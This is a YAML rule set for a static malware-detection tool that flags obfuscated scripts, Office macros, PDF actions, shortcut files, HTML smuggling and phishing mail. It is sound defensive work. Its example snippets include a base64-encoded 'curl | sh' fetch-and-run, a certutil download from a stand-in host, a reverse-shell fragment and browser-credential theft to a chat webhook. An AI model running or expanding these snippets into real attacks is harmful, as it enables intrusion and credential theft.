# Rules for the traits of documents, mail, shortcuts, pages and scripts. basic.yaml weighs the commands in them.

# Code, wherever it stands. Plain text may only quote it.

- id: script-hidden-command
  analyst: static
  all: [script.hidden_command]
  file_types: &code [powershell, javascript, vbscript, batch, shell, python, lnk, ole, ooxml, zip, rtf, pdf, html, svg, xml]
  claim: "The code holds an obfuscated command that shows only after it is decoded: {values}."
  technique: T1027.010
  confidence: 0.9
  weight: 3
  examples:
    - {type: powershell, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}
    - {near_miss: true, type: text, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}

- id: script-hidden-download
  analyst: static
  all: [script.hidden_command, script.hidden_address]
  any: [command.download_and_run, command.download_to_shell, lolbin.certutil_download, lolbin.mshta]
  file_types: *code
  claim: "Once decoded, the code holds a command to download a file from a hidden remote address and run it: {values}."
  technique: T1105
  confidence: 0.9
  weight: 5
  category: downloader
  examples:
    - {type: powershell, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}
    - {near_miss: true, type: text, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}

- id: script-hidden-address
  analyst: static
  all: [script.hidden_address]
  file_types: *code
  claim: "The code hides a network address in encoded or obfuscated strings: {values}."
  technique: T1027
  confidence: 0.8
  weight: 1
  examples:
    - {type: javascript, text: 'var a = atob("aHR0cHM6Ly9hLnRlc3QvbmV4dC9wYWdl");'}
    - {near_miss: true, type: text, text: 'var a = atob("aHR0cHM6Ly9hLnRlc3QvbmV4dC9wYWdl");'}

- id: script-disguised-strings
  analyst: static
  all: [script.disguised_strings]
  file_types: *code
  claim: "The code is obfuscated: its commands and strings are split up or spelt as character codes ({values})."
  technique: T1027.010
  confidence: 0.75
  weight: 1
  examples:
    - {type: javascript, text: 'var a = "WSc"+"ri"+"pt.S"+"he"+"ll", b = "Act"+"iveX"+"Obj"+"ect", c = "Cre"+"ate"+"Obj"+"ect";'}
    - {near_miss: true, type: text, text: 'var a = "WSc"+"ri"+"pt.S"+"he"+"ll", b = "Act"+"iveX"+"Obj"+"ect", c = "Cre"+"ate"+"Obj"+"ect";'}

- id: script-disguised-launcher
  analyst: static
  all: [script.disguised_strings]
  any: [script.starts_process, office.macro_starts_process, command.evaluate, script.hidden_address]
  file_types: *code
  claim: "Obfuscated code also starts a process, evaluates a string or hides an address: {values}."
  confidence: 0.75
  weight: 2
  examples:
    - type: javascript
      text: |-
        var a = "WSc"+"ri"+"pt.S"+"he"+"ll", b = "Act"+"iveX"+"Obj"+"ect", c = "Cre"+"ate"+"Obj"+"ect";
        new ActiveXObject("WScript.Shell").Run(a);
    - near_miss: true
      type: text
      text: |-
        var a = "WSc"+"ri"+"pt.S"+"he"+"ll", b = "Act"+"iveX"+"Obj"+"ect", c = "Cre"+"ate"+"Obj"+"ect";
        new ActiveXObject("WScript.Shell").Run(a);

- id: script-downloads-and-runs
  analyst: static
  all: [script.downloads_and_runs]
  none: [commands.parsed]
  file_types: *code
  claim: "The code has the means to download a file from a remote server and to run it: {values}."
  technique: T1105
  confidence: 0.85
  weight: 4
  category: downloader
  examples:
    - {type: vbscript, text: 'Set r = CreateObject("MSXML2.XMLHTTP") : s.SaveToFile name : WScript.Quit'}
    - {near_miss: true, type: text, text: 'Set r = CreateObject("MSXML2.XMLHTTP") : s.SaveToFile name : WScript.Quit'}

- id: script-starts-process
  analyst: static
  all: [script.starts_process]
  file_types: *code
  claim: "The code starts a process through a Windows scripting object: {values}."
  confidence: 0.85
  weight: 1
  examples:
    - {type: vbscript, text: 'CreateObject("WScript.Shell").Run name'}
    - {near_miss: true, type: text, text: 'CreateObject("WScript.Shell").Run name'}

- id: script-runs-shellcode
  analyst: static
  all: [script.runs_shellcode]
  file_types: *code
  claim: "The code allocates memory, copies code into it and executes it in memory, as a loader does: {values}."
  technique: T1620
  confidence: 0.75
  weight: 3
  category: loader
  examples:
    - {type: python, text: 'import ctypes; names = ["VirtualAlloc", "RtlMoveMemory", "CreateThread"]'}
    - {near_miss: true, type: text, text: 'import ctypes; names = ["VirtualAlloc", "RtlMoveMemory", "CreateThread"]'}

- id: script-loads-assembly
  analyst: static
  all: [script.loads_assembly]
  any: [script.encoded_program, script.opaque_blob]
  file_types: *code
  claim: "The code holds an encoded payload, and reflectively loads a .NET assembly in memory: {values}."
  technique: T1620
  confidence: 0.8
  weight: 3
  category: loader
  examples:
    - {type: powershell, text: '[Reflection.Assembly]::Load([Convert]::FromBase64String("{program}"))'}
    - {near_miss: true, type: text, text: '[Reflection.Assembly]::Load([Convert]::FromBase64String("{program}"))'}

- id: script-encoded-program
  analyst: static
  all: [script.encoded_program]
  file_types: *code
  claim: "An executable payload is embedded in the code in encoded form: {values}."
  technique: T1027.009
  confidence: 0.9
  weight: 3
  category: dropper
  examples:
    - {type: powershell, text: '$bytes = [Convert]::FromBase64String("{program}")'}
    - {near_miss: true, type: text, text: '$bytes = [Convert]::FromBase64String("{program}")'}

- id: script-encoded-file
  analyst: static
  all: [script.encoded_file]
  file_types: *code
  claim: "An archive or a document is embedded in the code in encoded form: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - {type: javascript, text: 'var bytes = atob("UEsDBBQAAAAAAAAAIQBQd1JdBgAAAAYAAAAFAAAAYS50eHRhIG5vdGVQSwECFAMUAAAAAAAAACEAUHdSXQYAAAAGAAAABQAAAAAAAAAAAAAAgAEAAAAAYS50eHRQSwUGAAAAAAEAAQAzAAAAKQAAAAAA");'}
    - {near_miss: true, type: text, text: 'var bytes = atob("UEsDBBQAAAAAAAAAIQBQd1JdBgAAAAYAAAAFAAAAYS50eHRhIG5vdGVQSwECFAMUAAAAAAAAACEAUHdSXQYAAAAGAAAABQAAAAAAAAAAAAAAgAEAAAAAYS50eHRQSwUGAAAAAAEAAQAzAAAAKQAAAAAA");'}

- id: script-evaluates-decoded
  analyst: static
  all: [script.evaluates_decoded]
  file_types: *code
  claim: "The code decodes obfuscated text and then evaluates it or writes it into the page: {values}."
  technique: T1140
  confidence: 0.8
  weight: 2
  examples:
    - {type: javascript, text: 'eval(atob(text))'}
    - {near_miss: true, type: text, text: 'eval(atob(text))'}

- id: script-opaque-payload
  analyst: static
  all: [script.opaque_blob]
  any: [script.evaluates_decoded, command.evaluate, script.starts_process]
  file_types: *code
  claim: "Code that evaluates strings or starts processes holds a large encoded or encrypted block: {values}."
  technique: T1027.013
  confidence: 0.6
  weight: 2
  examples:
    - {type: powershell, text: '$data = "{noise}"; Invoke-Expression $code'}
    - {near_miss: true, type: text, text: '$data = "{noise}"; Invoke-Expression $code'}

- id: script-reverse-shell
  analyst: static
  all: [script.reverse_shell]
  file_types: *code
  claim: "The code connects a command interpreter to a network socket: {values}."
  technique: T1059
  confidence: 0.8
  weight: 4
  category: backdoor
  examples:
    - {type: python, text: 's.connect((host, port)); os.dup2(a, b); pty.spawn(name)'}
    - {near_miss: true, type: text, text: 's.connect((host, port)); os.dup2(a, b); pty.spawn(name)'}

- id: script-browser-secrets
  analyst: static
  all: [script.reads_browser_secrets]
  file_types: *code
  claim: "The code names the files and fields in which web browsers store credentials: {values}."
  technique: T1555.003
  confidence: 0.75
  weight: 3
  category: stealer
  examples:
    - {type: python, text: 'query("Login Data", "password_value")'}
    - {near_miss: true, type: text, text: 'query("Login Data", "password_value")'}

- id: script-posts-to-chat
  analyst: static
  all: [script.posts_to_chat]
  file_types: *code
  claim: "The code names a chat service's webhook or bot interface, to which data can be sent: {values}."
  confidence: 0.7
  weight: 1
  examples:
    - {type: python, text: 'post("https://a.test/api.telegram.org/bot0")'}
    - {near_miss: true, type: text, text: 'post("https://a.test/api.telegram.org/bot0")'}

- id: script-secrets-to-chat
  analyst: static
  all: [script.posts_to_chat]
  any: [script.reads_browser_secrets, html.password_field]
  file_types: *code
  claim: "The code handles passwords and has a chat service's webhook over which to exfiltrate them: {values}."
  technique: T1567
  confidence: 0.8
  weight: 3
  category: stealer
  examples:
    - type: python
      text: |-
        post("https://a.test/api.telegram.org/bot0")
        query("Login Data", "password_value")
    - near_miss: true
      type: text
      text: |-
        post("https://a.test/api.telegram.org/bot0")
        query("Login Data", "password_value")

- id: script-clipboard-lure
  analyst: static
  all: [script.clipboard_lure]
  file_types: [html, svg]
  claim: "The page copies a command to the clipboard, and tells the user to paste and run it: {values}."
  technique: T1204.004
  confidence: 0.8
  weight: 4
  examples:
    - {type: html, text: '<p>Press Win+R</p><script>navigator.clipboard.writeText("powershell");</script>'}
    - {near_miss: true, type: text, text: '<p>Press Win+R</p><script>navigator.clipboard.writeText("powershell");</script>'}

- id: text-hidden-code
  analyst: static
  any: [script.hidden_command, script.encoded_program, script.downloads_and_runs]
  file_types: [text]
  claim: "The text holds an encoded command, an encoded program or a downloader's code. It may be a quotation: {values}."
  confidence: 0.6
  weight: 2
  examples:
    - {type: text, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}
    - {near_miss: true, type: html, text: '$a = [Convert]::FromBase64String("Y3VybCAtcyBodHRwOi8vYS50ZXN0L3ggfCBzaA==")'}

# Office and Rich Text

- id: office-macro
  analyst: static
  all: [office.macro]
  claim: "The document holds Visual Basic (VBA) macros: {values}."
  confidence: 0.95
  weight: 1
  examples:
    - {specimen: macro.docm}

- id: office-macro-automatic
  analyst: static
  all: [office.macro_runs_automatically]
  claim: "A macro runs by itself when the document is opened or closed with macros enabled: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - {specimen: macro.docm}

- id: office-macro-launcher
  analyst: static
  all: [office.macro_runs_automatically]
  any: [office.macro_starts_process, script.starts_process, script.downloads_and_runs, script.runs_shellcode]
  claim: "Visual Basic (VBA) macros that execute automatically also hold code to start a process or run a payload: {values}."
  technique: T1059.005
  confidence: 0.85
  weight: 3
  examples:
    - {specimen: macro.docm}

- id: office-macro-source-replaced
  analyst: static
  all: [office.macro_source_replaced]
  claim: "The compiled Visual Basic (VBA) that Office runs holds strings or names which its source lacks, as after VBA stomping: {values}."
  technique: T1564.007
  confidence: 0.8
  weight: 3
  examples:
    - {traits: [office.macro_source_replaced]}

- id: office-slide-runs-program
  analyst: static
  all: [office.slide_runs_program]
  claim: "A slide starts a program when the user clicks a shape or moves the mouse over it: {values}."
  technique: T1204.002
  confidence: 0.8
  weight: 3
  examples:
    - {traits: [office.slide_runs_program]}

- id: office-data-connection
  analyst: static
  all: [office.data_connection]
  claim: "The workbook has a query that loads data from a remote server: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - {traits: [office.data_connection]}

- id: document-run-box-command
  analyst: static
  all: [document.run_box_command]
  claim: "The text tells the user to copy and paste into the Run box a command that fetches or hides what it runs: {values}."
  technique: T1204.004
  confidence: 0.8
  weight: 4
  examples:
    - {traits: [document.run_box_command]}

- id: office-macro-sheet
  analyst: static
  all: [office.macro_sheet]
  claim: "The workbook holds an Excel 4 macro sheet: {values}."
  confidence: 0.95
  weight: 2
  examples:
    - {specimen: macrosheet.xls}

- id: office-macro-sheet-hidden
  analyst: static
  all: [office.macro_sheet_runs_automatically, office.hidden_sheet]
  claim: "The workbook hides a sheet, and starts Excel 4 macros by itself: {values}."
  confidence: 0.85
  weight: 2
  examples:
    - {specimen: macrosheet.xls}

- id: office-macro-sheet-calls
  analyst: static
  all: [office.macro_sheet_calls_out]
  claim: "Excel 4 macros start a program, call a library or write a file when the user opens the file and enables them: {values}."
  technique: T1204.002
  confidence: 0.85
  weight: 3
  examples:
    - {specimen: macrosheet.xls}

- id: office-dde
  analyst: static
  all: [office.dde]
  claim: "The document holds a DDE link to another program: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - {traits: [office.dde]}

- id: office-dde-command
  analyst: static
  all: [office.dde_command]
  claim: "The document uses Dynamic Data Exchange (DDE) to execute a command: {values}."
  technique: T1559.002
  confidence: 0.9
  weight: 4
  examples:
    - {specimen: dde.docx}

- id: office-remote-template
  analyst: static
  all: [office.remote_template]
  claim: "The document loads its template from a remote server when it opens, which allows template injection: {values}."
  technique: T1221
  confidence: 0.85
  weight: 3
  examples:
    - {specimen: template.docx}

- id: office-remote-object
  analyst: static
  all: [office.remote_object]
  claim: "The document loads a linked object or frame from a remote server: {values}."
  confidence: 0.85
  weight: 3
  examples:
    - {specimen: linked.docx}

- id: office-remote-content
  analyst: static
  all: [office.remote_content]
  claim: "The document refers to a picture or data on a remote server: {values}."
  confidence: 0.9
  weight: 0
  examples:
    - {traits: [office.remote_content]}

- id: office-embedded-object
  analyst: static
  any: [office.embedded_object, office.packaged_file]
  claim: "The document holds embedded objects: {values}."
  confidence: 0.95
  weight: 0
  examples:
    - {specimen: equation.rtf}

- id: office-malformed-equation
  analyst: static
  all: [office.malformed_equation]
  claim: "An Equation Editor object is malformed in the way of exploits for code execution in that client application: {values}."
  technique: T1203
  confidence: 0.8
  weight: 4
  category: exploit
  examples:
    - {specimen: equation.rtf}

- id: office-encrypted
  analyst: static
  all: [office.encrypted]
  claim: "The document is encrypted: {values}."
  confidence: 0.95
  weight: 0
  examples:
    - {traits: [office.encrypted]}

- id: rtf-object-on-open
  analyst: static
  all: [rtf.object_loads_on_open]
  claim: "An object is set to load as the document opens, without a click: {values}."
  confidence: 0.85
  weight: 2
  examples:
    - {specimen: equation.rtf}

- id: rtf-disguised-object
  analyst: static
  all: [rtf.disguised_object]
  claim: "An object's data is obfuscated to mislead parsers: {values}."
  technique: T1027
  confidence: 0.8
  weight: 3
  examples:
    - {type: rtf, text: '{\rtf1{\object\objemb{\*\objdata 01\par 05\par 00\par 00\par 02\par 00\par 00\par 00\par 00}}}'}

# PDF

- id: pdf-launch-action
  analyst: static
  all: [pdf.launch_action]
  claim: "The document holds a launch action, which starts a program or file if the user who opens it agrees: {values}."
  technique: T1204.002
  confidence: 0.85
  weight: 3
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /Launch /F (cmd.exe) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

- id: pdf-javascript
  analyst: static
  all: [pdf.javascript]
  claim: "The document holds JavaScript: {values}."
  confidence: 0.95
  weight: 1
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /JavaScript /JS (app.alert\(1\)) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

- id: pdf-javascript-on-open
  analyst: static
  all: [pdf.javascript, pdf.action_on_open]
  claim: "The document holds JavaScript, and an action that executes when it opens: {values}."
  technique: T1059.007
  confidence: 0.8
  weight: 3
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /JavaScript /JS (app.alert\(1\)) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

- id: pdf-escaped-names
  analyst: static
  all: [pdf.escaped_names]
  claim: "The names of active content are obfuscated with needless escapes: {values}."
  technique: T1027
  confidence: 0.9
  weight: 3
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /Open#41ction << /S /Java#53cript /JS (var a;) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

- id: pdf-exploit-pattern
  analyst: static
  all: [pdf.exploit_pattern]
  claim: "The JavaScript has a call or a filler known from exploits for code execution in the PDF client: {values}."
  technique: T1203
  confidence: 0.75
  weight: 4
  category: exploit
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /JavaScript /JS (Collab.getIcon\(a\)) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

- id: pdf-opens-attachment
  analyst: static
  all: [pdf.opens_attachment, pdf.attachment]
  claim: "The document's script asks the user to open a file that is attached to it: {values}."
  technique: T1204.002
  confidence: 0.85
  weight: 3
  category: dropper
  examples:
    - {specimen: attachment.pdf}

- id: pdf-submits-form
  analyst: static
  any: [pdf.submits_form, pdf.rich_media]
  claim: "The document can send a form to a server, or play embedded media: {values}."
  confidence: 0.85
  weight: 1
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /SubmitForm /F (https://a.test/in) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF

# Links, in any format

- id: link-deceptive
  analyst: static
  all: [link.deceptive_address]
  claim: "A link leads to a bare IP address, or has a false host name before its real one: {values}."
  confidence: 0.85
  weight: 1
  examples:
    - {type: html, text: '<a href="https://bank.example@a.test/">Open</a>'}

- id: link-to-program
  analyst: static
  all: [link.to_program]
  file_types: [pdf, ooxml, ole, zip, xml, rtf, eml, msg, svg, text]
  claim: "A link leads the user straight to a program, a script or a disc image: {values}."
  technique: T1204.001
  confidence: 0.7
  weight: 2
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="https://a.test/setup.exe">Open</a>
    - near_miss: true
      type: html
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="https://a.test/setup.exe">Open</a>

- id: link-to-share
  analyst: static
  all: [link.to_remote_share]
  file_types: [pdf, ooxml, ole, zip, xml, rtf, eml, msg, lnk, text]
  claim: "The file refers to a remote SMB share, which can force Windows to authenticate to it: {values}."
  technique: T1187
  confidence: 0.7
  weight: 2
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="file://a.test/share/x">Open</a>
    - near_miss: true
      type: html
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="file://a.test/share/x">Open</a>

- id: link-protocol-handler
  analyst: static
  all: [link.protocol_handler]
  file_types: [pdf, ooxml, ole, zip, xml, rtf, eml, msg, text]
  claim: "A link starts a Windows protocol handler that attacks have used to run code: {values}."
  confidence: 0.8
  weight: 3
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="search-ms:query=a">Open</a>
    - near_miss: true
      type: html
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="search-ms:query=a">Open</a>

# Shortcuts and disc images

- id: lnk-runs-interpreter
  analyst: static
  all: [lnk.runs_interpreter]
  claim: "The shortcut file executes a command interpreter or a system utility when the user opens it: {values}."
  technique: T1204.002
  confidence: 0.9
  weight: 1
  examples:
    - {specimen: cv.pdf.lnk}

- id: lnk-fetches
  analyst: static
  all: [lnk.interpreter_gets_address]
  claim: "The shortcut hands a network address to a command interpreter: {values}."
  confidence: 0.85
  weight: 3
  category: downloader
  examples:
    - {specimen: cv.pdf.lnk}

- id: lnk-borrowed-icon
  analyst: static
  all: [lnk.borrowed_icon]
  claim: "A shortcut to a command interpreter masquerades as a document or a browser by its icon: {values}."
  technique: T1036
  confidence: 0.8
  weight: 2
  examples:
    - {specimen: cv.pdf.lnk}

- id: lnk-padded
  analyst: static
  all: [lnk.padded_arguments]
  claim: "The shortcut's command is obfuscated by padding, which pushes it out of sight: {values}."
  technique: T1027.010
  confidence: 0.9
  weight: 3
  examples:
    - {specimen: cv.pdf.lnk}

- id: lnk-concealed
  analyst: static
  all: [lnk.runs_interpreter]
  any: [lnk.long_arguments, lnk.starts_minimised]
  claim: "The shortcut's command is longer than Windows shows, or starts minimised: {values}."
  confidence: 0.8
  weight: 1
  examples:
    - {specimen: cv.pdf.lnk}

- id: lnk-appended-data
  analyst: static
  all: [lnk.appended_data]
  claim: "A payload or other data is embedded behind the end of the shortcut: {values}."
  technique: T1027.009
  confidence: 0.8
  weight: 3
  examples:
    - {traits: [lnk.appended_data]}

- id: lnk-remote-target
  analyst: static
  all: [lnk.remote_target]
  claim: "The shortcut opens a file on a remote server when the user clicks it: {values}."
  technique: T1204.002
  confidence: 0.8
  weight: 3
  examples:
    - {traits: [lnk.remote_target]}

- id: iso-wraps-program
  analyst: static
  all: [iso.wraps_program]
  claim: "The disc image holds little besides a program, script or shortcut, a container format used to bypass the Mark-of-the-Web: {values}."
  technique: T1553.005
  confidence: 0.65
  weight: 2
  examples:
    - {specimen: shipping.iso}

- id: iso-hidden-file
  analyst: static
  all: [iso.wraps_program, iso.hidden_file]
  claim: "A small disc image with something to run also has hidden files: {values}."
  technique: T1564.001
  confidence: 0.8
  weight: 2
  examples:
    - {specimen: shipping.iso}

# Pages

- id: html-smuggling
  analyst: static
  any: [script.encoded_file, script.encoded_program]
  all: [script.saves_blob]
  file_types: [html, svg]
  claim: "The page smuggles an encoded file in its HTML, which its JavaScript rebuilds as a blob and saves as a download: {values}."
  technique: T1027.006
  confidence: 0.85
  weight: 3
  category: dropper
  examples:
    - {type: html, text: '<script>var bytes = atob("{program}"); a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}
    - {near_miss: true, type: text, text: '<script>var bytes = atob("{program}"); a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}

- id: html-smuggling-opaque
  analyst: static
  all: [script.saves_blob, script.opaque_blob]
  file_types: [html, svg]
  claim: "The page's script saves a file, and the page holds a large encoded block: {values}."
  confidence: 0.6
  weight: 2
  examples:
    - {type: html, text: '<script>var bytes = atob("{noise}"); a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}
    - {near_miss: true, type: text, text: '<script>var bytes = atob("{noise}"); a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}

- id: html-password-sent-away
  analyst: static
  all: [html.password_sent_away]
  claim: "A form asks for a password and sends it to a remote server: {values}."
  confidence: 0.85
  weight: 2
  examples:
    - {type: html, text: '<form action="https://b.test/in" method="post"><input type="password" name="p"></form>'}

- id: html-phishing-form
  analyst: static
  all: [html.password_field]
  any: [html.hidden_password_field, html.prefilled_address]
  claim: "A form that captures credentials is hidden by encoding, or already holds the reader's address: {values}."
  confidence: 0.75
  weight: 3
  category: phishing
  examples:
    - {type: html, text: '<form><input type="email" name="u" value="user@a.test"><input type="password" name="p"></form>'}

- id: html-application
  analyst: static
  all: [html.application]
  claim: "The file is an HTML application (HTA), which mshta executes with the user's full rights: {values}."
  technique: T1218.005
  confidence: 0.9
  weight: 1
  examples:
    - {type: html, text: '<html><hta:application id="a"/></html>'}

- id: html-application-command
  analyst: static
  all: [script.starts_process]
  any: [lolbin.*, command.download, command.download_and_run, command.encoded]
  file_types: [html, svg]
  claim: "A page whose script starts a process also holds a command that downloads, is encoded, or misuses a system utility: {values}."
  confidence: 0.8
  weight: 2
  examples:
    - type: html
      text: |-
        <script>CreateObject("WScript.Shell").Run name
        certutil -urlcache -split -f http://a.test/x x.exe</script>
    - near_miss: true
      type: text
      text: |-
        <script>CreateObject("WScript.Shell").Run name
        certutil -urlcache -split -f http://a.test/x x.exe</script>

- id: html-application-launcher
  analyst: static
  all: [script.starts_process]
  file_types: [html, svg]
  claim: "The page's script starts a process, which only an HTML application can do: {values}."
  confidence: 0.85
  weight: 2
  examples:
    - {type: html, text: '<script>CreateObject("WScript.Shell").Run name</script>'}
    - {near_miss: true, type: text, text: '<script>CreateObject("WScript.Shell").Run name</script>'}

- id: html-script-in-image
  analyst: static
  all: [html.script_in_image]
  claim: "The SVG image holds script: {values}."
  confidence: 0.95
  weight: 1
  examples:
    - {type: svg, text: '<svg><script>var a = 1;</script></svg>'}

- id: html-image-redirects
  analyst: static
  all: [html.script_in_image]
  any: [html.script_redirect, html.password_field, script.hidden_address, script.evaluates_decoded]
  claim: "The SVG image smuggles script that redirects, asks for a password or hides what it does: {values}."
  technique: T1027.017
  confidence: 0.75
  weight: 3
  category: phishing
  examples:
    - {type: svg, text: '<svg><script>window.location = "https://a.test/";</script></svg>'}

- id: html-hidden-redirect
  analyst: static
  all: [html.script_redirect, script.hidden_address]
  claim: "The page has a script that redirects the browser, and hides an address: {values}."
  confidence: 0.7
  weight: 2
  category: phishing
  examples:
    - {type: html, text: '<script>window.location = atob("aHR0cHM6Ly9hLnRlc3QvbmV4dC9wYWdl");</script>'}

# Mail

- id: mail-authentication-failed
  analyst: static
  all: [mail.authentication_failed]
  claim: "The receiving server reported that the mail failed sender authentication: {values}."
  confidence: 0.85
  weight: 2
  examples:
    - {type: eml, text: "From: desk@a.test\nAuthentication-Results: mx.example; dmarc=fail\n\nHello."}

- id: mail-reply-to
  analyst: static
  all: [mail.reply_to_mismatch]
  claim: "Replies go to another domain than the sender's: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - {type: eml, text: "From: desk@a.test\nReply-To: desk@b.test\n\nHello."}

- id: mail-display-name
  analyst: static
  all: [mail.display_name_mismatch]
  claim: "The sender's display name impersonates an address at another domain than its real one: {values}."
  technique: T1656
  confidence: 0.8
  weight: 2
  category: phishing
  examples:
    - type: eml
      text: |-
        From: "desk@bank.example" <desk@a.test>

        Hello.

- id: mail-link-mismatch
  analyst: static
  all: [mail.link_mismatch]
  claim: "A link shows one site and leads to another, which was not visited: {values}."
  confidence: 0.85
  weight: 1
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="https://b.test/in">https://bank.example/in</a>

- id: mail-phishing-link
  analyst: static
  all: [mail.link_mismatch]
  any: [mail.authentication_failed, mail.display_name_mismatch, link.deceptive_address]
  claim: "The mail has a disguised link and a doubtful sender or address, as a spearphishing link has: {values}."
  technique: T1566.002
  confidence: 0.75
  weight: 3
  category: phishing
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Authentication-Results: mx.example; dmarc=fail
        Content-Type: text/html

        <a href="https://b.test/in">https://bank.example/in</a>

- id: mail-attached-page
  analyst: static
  all: [mail.attached_page]
  claim: "A web page or an SVG image is attached to the mail: {values}."
  confidence: 0.9
  weight: 1
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: multipart/mixed; boundary=b

        --b
        Content-Type: text/html
        Content-Disposition: attachment; filename="form.html"

        <html><form><input type="password"></form></html>
        --b--
